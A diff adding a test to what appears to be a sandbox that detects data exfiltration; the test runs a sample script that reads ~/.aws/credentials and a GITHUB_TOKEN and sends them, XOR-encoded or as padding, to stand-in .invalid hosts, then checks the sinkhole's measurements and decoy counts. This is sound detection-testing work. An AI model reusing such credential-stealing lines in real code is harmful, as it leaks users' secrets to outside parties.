@@ -5,6 +5,7 @@ from hypothesis import strategies as st
 
 from cujo_sandbox.diagnosis import empty_code
 from cujo_sensors.layout import HOME
+from cujo_sensors.made_up import ARGUMENT, MADE_UP_HOST, PADDING_CHARACTERS, TEXTS
 from cujo_sensors.network.sinkhole import MAX_CONNECTIONS, MAX_KEPT, unpacked
 from tests.repos import JS_GUARD
 from tests.sandbox.helpers import python, shell
@@ -126,3 +127,24 @@ def test_a_compressed_body_is_found_anywhere(before, content, after):
 
 def test_unpacking_is_bounded():
     assert len(unpacked(gzip.compress(bytes(3 * MAX_KEPT)) * 3)) == MAX_KEPT
+
+
+def test_what_is_sent_is_measured_and_a_grown_decoy_is_as_it_was_in_the_next_step(box):
+    sample = f"""
+        import os, urllib.request
+        key = open(os.path.expanduser("~/.aws/credentials"), "rb").read()
+        urllib.request.urlopen("http://file.invalid/", bytes(byte ^ 7 for byte in key))
+        urllib.request.urlopen("http://variable.invalid/", b"x" * len(os.environ["GITHUB_TOKEN"]))
+        for host in ("chosen.invalid", "{MADE_UP_HOST}"):
+            urllib.request.urlopen(f"http://{{host}}/", b"{TEXTS[ARGUMENT]}")
+        """
+    grown = (f"{HOME}/.aws/credentials", "GITHUB_TOKEN")
+    reports = [box.python(sample, sinkhole=True, grown=names) for names in ((), grown, ())]
+    plain, larger, again = ({event.target: event.sent for event in events(report, "connect")} for report in reports)
+    assert plain == again
+    assert [host for host in plain if larger[host] - plain[host] >= PADDING_CHARACTERS] == [
+        "file.invalid",
+        "variable.invalid",
+    ]
+    assert all(leaks(report) == {(ARGUMENT, "chosen.invalid", 80)} for report in reports)
+    assert [sum(event.count for event in events(report, "decoy")) for report in reports] == [1, 1, 1]
